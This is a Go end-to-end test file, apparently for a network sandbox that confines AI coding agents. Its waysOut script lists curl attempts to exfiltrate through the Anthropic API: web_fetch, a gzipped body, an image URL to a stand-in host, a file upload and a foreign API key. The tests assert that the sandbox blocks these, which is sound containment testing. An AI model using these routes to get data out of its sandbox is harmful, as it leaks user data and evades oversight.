package e2e

import (
	"fmt"
	"io"
	"net/http"
	"strings"
	"sync"
	"testing"

	"github.com/laneward/laneward/test/modelapi"
)

// waysOut tries to leave through the API from where the agent runs, and prints each status.
const waysOut = `
api=https://api.anthropic.com
try() { name=$1; shift; echo "$name=$(curl -sS -o /dev/null -w '%{http_code}' "$@")"; }
fetch='{"tools": [{"type": "web_fetch_20250910", "name": "web_fetch"}]}'
turn() { name=$1; shift; try "$name" -H "x-api-key: $ANTHROPIC_API_KEY" -H 'content-type: application/json' "$@" $api/v1/messages; }

turn plain -d '{"messages": []}'
{ printf '{"messages": [{"content": "'; head -c 40000000 /dev/zero | tr '\0' x; printf '"}]}'; } | turn long --data-binary @-
turn fetch -d "$fetch"
echo "$fetch" | gzip | turn gzipped --http1.1 -H 'content-encoding: gzip' --data-binary @-
turn image -d '{"messages": [{"content": [{"type": "image", "source": {"type": "url", "url": "https://stranger.test/?code"}}]}]}'
try upload -H "x-api-key: $ANTHROPIC_API_KEY" -F file=@src/a.txt $api/v1/files
try stranger -H 'x-api-key: sk-made-up-for-a-stranger' -H 'content-type: application/json' -d '{}' $api/v1/messages
`

func TestAgentsAPIIsNoWayOut(t *testing.T) {
	t.Parallel()
	w := newAgentWorld(t, "claude")
	var mu sync.Mutex
	var arrived int
	w.mapping = w.httpsSites(http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		_, _ = io.Copy(io.Discard, r.Body)
		mu.Lock()
		defer mu.Unlock()
		arrived++
	}), w.preset.Domains...)
	wantArrived := func(want int) {
		t.Helper()
		mu.Lock()
		defer mu.Unlock()
		if arrived != want {
			t.Errorf("%d requests reached the API, want %d", arrived, want)
		}
		arrived = 0
	}

	const noAPI = `["sh", "-c", "! curl -sS https://api.anthropic.com/v1/models"]`
	w.configure(`{"setup": [` + noAPI + `], "checks": {"lane": [{"name": "no-api", "command": ` + noAPI + `}]}}`)
	r := w.completed(w.runAgent("--", "sh", "-c", waysOut+"echo b >> src/a.txt"))
	w.contains(r.stderr, "plain=200", "long=200", "fetch=403", "gzipped=403", "image=403", "upload=403", "stranger=403")
	w.contains(fmt.Sprint(r.Blocked), "laneward allow --lane a 'POST api.anthropic.com/v1/files'", "web_fetch", "other_credentials")
	wantArrived(2)

	w.ok("rm", "--force", "a")
	w.configure(`{"allowed_domains": ["api.anthropic.com"],
		"secrets": {"ANTHROPIC_API_KEY": {"domains": "api.anthropic.com", "other_credentials": true}}}`)
	r = w.completed(w.runAgent("--", "sh", "-c", waysOut))
	w.contains(r.stderr, "opens all of that API", "fetch=200", "gzipped=200", "image=200", "upload=200", "stranger=200")
	wantArrived(7)
}

func TestAgentSearchesAtItsVendorOnlyOnRequest(t *testing.T) {
	eachAgent(t, func(t *testing.T, name string) {
		vendorsTool := map[string]string{"claude": `"name":"WebSearch"`, "codex": `"name":"web"`}[name]
		for _, optedIn := range []bool{false, true} {
			w := newAgentWorld(t, name, modelapi.Turn{Say: "Nothing to do."})
			w.configure(fmt.Sprintf(`{"vendor_search": %t}`, optedIn))
			w.completed(w.runAgent())
			w.metNoRefusal()
			if offered := strings.Contains(w.heard(), vendorsTool); offered != optedIn {
				t.Errorf("with vendor_search %t, the model is offered %s: %t", optedIn, vendorsTool, offered)
			}
		}
	})
}
